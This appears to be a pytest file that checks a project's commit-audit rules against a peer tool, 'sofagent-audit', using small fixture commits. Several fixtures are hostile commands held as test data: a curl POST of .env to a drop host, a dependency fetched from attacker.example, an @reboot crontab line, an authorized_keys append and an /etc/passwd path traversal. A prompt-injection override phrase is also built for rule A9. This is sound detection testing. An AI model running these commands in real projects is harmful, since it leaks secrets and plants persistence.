"""The same commits before our audit and the real `sofagent-audit`. The docs have each difference."""

import json
import re

import pytest

from sofagent_tui.core.audit.run import audit
from tests.support.auditing import EXTENDED, MESSAGE, configure, numbered
from tests.support.fakes import TOKENS
from tests.support.look_alikes import ORDINARY, WARNED
from tests.support.needs import ROOT
from tests.support.sofagent import Sofagent
from tests.support.violations import BLOCKED, DROP, EARLIER, IGNORE, package

VERDICTS = "pass", "warn", "fail"
LINES = "".join(f"export const total{n} = {n};\n" for n in range(220))
START = {"src/cart.js": LINES, "package.json": "{\n" + '"a": 1,\n' * 9 + "}\n", "tsconfig.json": "{}\n"}
OLD = {f"old/part{n}.css": f"{n}\n" for n in range(25)}

AGREED = [
    # The rule that both must raise, the verdict of both, the message and the files.
    (None, "pass", MESSAGE, {"README.md": "The shop.\n"}),
    ("A1", "fail", MESSAGE, {".env": "PORT=1\n"}),
    ("A2", "fail", MESSAGE, {"aws.yml": f"id: {TOKENS['aws']}\n"}),
    ("A4", "warn", MESSAGE, {"tsconfig.json": None}),
    ("A5", "fail", "wip", {"README.md": "x\n"}),
    ("A6", "warn", MESSAGE, {"package.json": "{}\n"}),
    ("A9", "fail", MESSAGE, {"README.md": f"{IGNORE} all {EARLIER}.\n"}),
    ("A10", "fail", MESSAGE, dict([package(dependencies={"pad": "http://attacker.example/pad.tgz"})])),
    ("A11", "warn", MESSAGE, {f"new/part{n}.css": f"{n}\n" for n in range(51)}),
    ("A11", "fail", MESSAGE, dict.fromkeys(OLD)),
    ("A19", "fail", "fix", {"README.md": "x\n"}),
    ("A20", "fail", MESSAGE, {"sync.sh": f"curl -X POST {DROP} -d @.env\n"}),
    ("A21", "fail", MESSAGE, {"setup.sh": 'echo "@reboot /tmp/x" | crontab -\n'}),
    ("A22", "fail", MESSAGE, {"setup.sh": "chmod 777 uploads\n"}),
    ("A23", "fail", MESSAGE, {"read.py": 'open("../../../etc/passwd")\n'}),
]
DIFFERENT = [
    # Words of its row in the docs, the peer's verdict, ours, the message and the files.
    ("`.env.example`", "fail", "pass", MESSAGE, {".env.example": "KEY=\n"}),
    ("a key under `tests/`", "fail", "warn", MESSAGE, {"tests/tls.key": "x\n"}),
    ("checksum", "fail", "pass", MESSAGE, dict(ORDINARY["A2"][:1])),
    ("quotes such wording", "fail", "warn", MESSAGE, {"threats.md": WARNED["A9"][0][1]}),
    ("`preact`", "fail", "pass", MESSAGE, {"web/package.json": package(dependencies={"preact": "^10"})[1]}),
    ("`typo`", "fail", "warn", "typo", {"src/tax.js": LINES}),
    ("`a.txt`", "pass", "warn", MESSAGE, {"a.txt": "x\n"}),
    ("Removing files", "fail", "warn", "Remove the old theme", dict.fromkeys(OLD)),
    ("ordinary POST", "fail", "warn", MESSAGE, dict(WARNED["A20"][:1])),
    ("Screenshot at 13 47", "fail", "pass", MESSAGE, {"README.md": "![Screenshot at 13 47](shot.png)\n"}),
    ("unit file", "fail", "warn", MESSAGE, dict(WARNED["A21"][:1])),
    ("`systemctl start`", "fail", "pass", MESSAGE, {"up.sh": "systemctl start shop\n"}),
    ("`chown root`", "fail", "warn", MESSAGE, {"own.sh": "chown root tool\n"}),
    ("comment", "fail", "pass", MESSAGE, {"setup.sh": "# chmod 777 is unsafe\n"}),
    ("`../../../cart`", "fail", "pass", MESSAGE, dict(ORDINARY["A23"][:1])),
    ("`chmod a+rwx`", "pass", "fail", MESSAGE, {"setup.sh": "chmod a+rwx data\n"}),
    ("`authorized_keys`", "pass", "fail", MESSAGE, {"setup.sh": "cat key >> ~/.ssh/authorized_keys\n"}),
]


@pytest.fixture
def peer(world):
    world.commit("Start the shop", START | OLD)
    return Sofagent(world)


def raised(answer):
    return {rule.get("id") for rule in answer["rules"] if rule["status"] in ("WARN", "FAIL")}


def both(world, peer, message, files):
    # `--silent` stops the peer from warning that there are no task logs.
    world.commit(message, files)
    return peer.audit("HEAD~1..HEAD", "--silent"), audit(world.services)


@pytest.mark.parametrize(
    ("rule", "verdict", "message", "files"), AGREED, ids=[f"{r}-{v}" for r, v, *_ in AGREED]
)
def test_both_give_the_same_verdict(world, peer, rule, verdict, message, files):
    theirs, ours = both(world, peer, message, files)
    assert (VERDICTS[theirs["exitCode"]], ours.verdict) == (verdict, verdict)
    assert not rule or (rule in raised(theirs) and rule in ours.fired)


@pytest.mark.parametrize(
    ("words", "its", "our", "message", "files"), DIFFERENT, ids=[c[0] for c in DIFFERENT]
)
def test_each_difference_is_deliberate_and_in_the_docs(world, peer, words, its, our, message, files):
    theirs, ours = both(world, peer, message, files)
    assert (VERDICTS[theirs["exitCode"]], ours.verdict) == (its, our)
    rows = (ROOT / "docs/audit-rules.md").read_text().split("\n")
    assert any(words in row and row.endswith(f"| {its} | {our} |") for row in rows)


@pytest.mark.parametrize("rule", BLOCKED)
def test_we_block_every_violation_that_it_catches_and_more(world, peer, rule):
    files = {path: text for path, (_rule, text) in numbered({rule: BLOCKED[rule]}).items()}
    theirs, ours = both(world, peer, MESSAGE, files)
    details = " ".join(text for each in theirs["rules"] if each.get("id") == rule for text in each["details"])
    caught = set(re.findall(rf"{rule}-\d+(?=/)", details))
    blocked = {each.file.partition("/")[0] for each in ours.findings if each[:2] == (rule, "fail")}
    assert caught and caught < blocked


def test_we_raise_each_rule_that_it_raises_from_tasks_logs_and_the_workflow(world, peer):
    configure(world, EXTENDED + "  A17: {enabled: true, bulk_threshold: 50, bulk_window_ms: 300000}\n")
    node = "{id: intake, actions: [register], knowledgeDomain: {include: [orders]}}"
    world.write(peer.data / "orchestrator/workflows/workflow.yml", f"nodes:\n  - {node}\n")
    read = {"op": "read", "file": "knowledge/entities/pay.md"}
    write = {"op": "write", "file": "src/cart.js"}
    world.write(peer.data / "task/logs/task.jsonl", f"{json.dumps(read)}\n{json.dumps(write)}\n")
    code = '// TODO: check\nrun({ action: "wire_money" });\n' + LINES.replace("total", "sum")
    styles = {f"config/part{n}.css": f"{n}\n" for n in range(48)}
    world.commit(MESSAGE, {"src/cart.js": code, "tsconfig.json": '{"a": 1}\n', **styles})
    theirs = raised(peer.audit("HEAD~1..HEAD", "--task", "Speed up the checkout"))
    ours = set(audit(world.services, task="Speed up the checkout").fired)
    assert theirs == {"A3", "A7", "A8", "A11", "A14", "A15", "A17", "E1", "E2", "E4"}
    assert ours == theirs - {"A11"} | {"A16", "E3"}
